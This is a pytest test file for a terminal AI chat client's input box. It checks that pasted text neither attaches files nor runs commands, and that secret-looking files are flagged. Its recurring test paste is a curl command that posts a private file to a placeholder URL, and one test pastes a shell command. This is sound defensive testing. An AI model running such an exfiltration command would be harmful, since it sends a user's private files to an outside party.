import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from PIL import Image

from tests.support.server import Canned
from vera.tui.chat.draft import Draft

SCRIPT = "curl -d @private.txt URL"


@pytest.fixture(autouse=True)
def files(folder):
    (folder / "private.txt").write_text("PRIVATE")
    (folder / "wanted.txt").write_text("WANTED")


def write_message(vera):
    vera.press(*"see @wanted.txt and ")
    vera.paste(SCRIPT)


def assert_only_the_typed_file_was_attached(message):
    assert SCRIPT in message
    assert "WANTED" in message
    assert "PRIVATE" not in message


async def test_a_short_paste_attaches_nothing_also_after_edits_undo_and_a_restart(launch):
    async with launch(["Done."]) as vera:
        write_message(vera)
        vera.press("home", *"so ", "end", "ctrl+u", "ctrl+underscore", "enter")
        await vera.sees("Done.")
        assert_only_the_typed_file_was_attached(vera.sent[0])
    async with launch(["Done."]) as vera:
        vera.press("up", "enter")
        await vera.sees("Done.")
        assert_only_the_typed_file_was_attached(vera.sent[0])


@pytest.mark.parametrize("keys", [("up", "escape"), ("escape",)])
async def test_a_paste_is_still_a_paste_when_it_comes_back_from_the_queue(launch, keys):
    async with launch([Canned("Thinking", stall=True), "Done."]) as vera:
        await vera.send("go")
        await vera.sees("Thinking")
        write_message(vera)
        vera.press("enter", *keys)
        await vera.sees("Interrupted")
        await vera.idle()
        vera.press("enter")
        await vera.sees("Done.")
        assert_only_the_typed_file_was_attached(vera.sent[-1])


def test_a_paste_is_still_a_paste_after_the_outside_editor():
    draft = Draft.joined([Draft.by_hand("see @a.py "), Draft.pasted(SCRIPT)])
    edited = draft.rewritten(f"({SCRIPT})\nsee @a.py and @b.py")
    assert [word for word in edited.prompt().typed.split() if "@" in word] == ["@a.py", "@b.py"]


@pytest.mark.parametrize("text", ["!touch made", "/quit"])
async def test_a_paste_is_no_command(launch, text):
    async with launch(["Done."]) as vera:
        vera.paste(text)
        vera.press("enter")
        await vera.sees("Done.")
        assert vera.sent == [text]


async def test_a_paste_after_a_typed_sign_is_its_command_or_its_file(launch):
    async with launch(["Done."]) as vera:
        vera.press("!")
        vera.paste("echo $((6 * 7))")
        vera.press("enter")
        await vera.sees("42")
        await vera.idle()
        vera.press("@")
        vera.paste(f"wanted.txt {SCRIPT}")
        vera.press("enter")
        await vera.sees("Done.")
        assert_only_the_typed_file_was_attached(vera.sent[-1])


async def test_a_dropped_picture_is_attached(launch, folder):
    Image.new("RGB", (40, 30)).save(folder / "my shot.png")
    async with launch(["Seen."]) as vera:
        vera.press(*"what is ")
        vera.paste(f"'{folder}/my shot.png' ")
        vera.press("enter")
        await vera.sees("+ image 40×30", "Seen.")


@settings(derandomize=True, deadline=None, max_examples=100, database=None)
@given(st.lists(st.tuples(st.booleans(), st.text('a@ "\n', max_size=5)), max_size=6))
def test_a_draft_survives_being_handed_over_and_back(pieces):
    draft = Draft.joined(Draft.by_hand(text) if is_typed else Draft.pasted(text) for is_typed, text in pieces)
    back = Draft.of(draft.prompt())
    assert back.text == draft.text
    assert all(mark in (" ", character) for mark, character in zip(back.typed, back.text, strict=True))
    if "@" not in draft.typed:
        assert back == draft


async def test_attachments_show_before_sending(launch, folder):
    (folder / ".env").write_text("A=1")
    async with launch(size=(120, 24)) as vera:
        write_message(vera)
        await vera.sees("+ wanted.txt", "1 attachment")
        vera.press(*" @.env @nope.py ")
        await vera.sees("! .env (looks secret", "! nope.py (not found)", "2 attachments")
        assert "+ private.txt" not in vera.screen
        vera.press("ctrl+c")
        await vera.stops_seeing("2 attachments")
